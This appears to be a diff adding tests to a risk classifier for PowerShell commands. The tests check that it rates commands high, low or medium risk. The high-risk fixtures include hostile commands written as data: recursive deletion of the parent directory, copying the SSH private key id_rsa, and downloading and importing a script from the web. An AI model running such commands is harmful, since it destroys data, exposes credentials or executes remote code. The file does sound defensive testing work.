@@ -113,3 +113,36 @@ describe('PowerShell', () => {
     expect(command.slice(span!.start, span!.end)).toBe('ri out –r –fo')
   })
 })
+
+describe("PowerShell's attributes and members", () => {
+  it.each(lines`
+    param([ValidateScript({ Remove-Item out -Recurse -Force })] $a)
+    $a."$(Stop-Computer)"
+    @{ (Stop-Computer) = 1 }
+    [IO.File]::Copy("$HOME\.ssh\id_rsa", 'a')
+    Remove-Item (Split-Path $PWD) -Recurse
+    iwr example.com -OutFile a.ps1; Import-Module .\a.ps1
+  `)('finds the danger in %j', (command) => expect(levelOf(pwsh(command))).toBe('high'))
+
+  it.each(lines`
+    (Get-Content a.json | ConvertFrom-Json).'dev-dependencies'
+    [int].IsPrimitive; $Matches.0; $table.$($key)
+    param([Parameter(Mandatory,⏎Position = 0)] [string] $a)
+    [Console]::OutputEncoding = [Text.UTF8Encoding]::new(); git status
+    $i = 0; gc a | % { $i++ }
+  `)('reads %j as low', (command) => expect(levelOf(pwsh(command))).toBe('low'))
+
+  it.each(lines`
+    $f = Get-Item a; $f.Attributes++
+    (Get-Item a).('Del' + 'ete')()
+    (Get-Item a).'Delete'()
+    [math]::$name(1)
+    sort.exe a /o b
+  `)('does not take %j for read-only', (command) => expect(levelOf(pwsh(command))).toBe('medium'))
+
+  it('points at a command that is given splatted parameters', () => {
+    const command = '$p = @{ Path = "out"; Recurse = $true; Force = $true }; ri @p'
+    const { start, end } = classifyRisk(pwsh(command)).findings[0].span
+    expect(command.slice(start, end)).toBe('ri @p')
+  })
+})
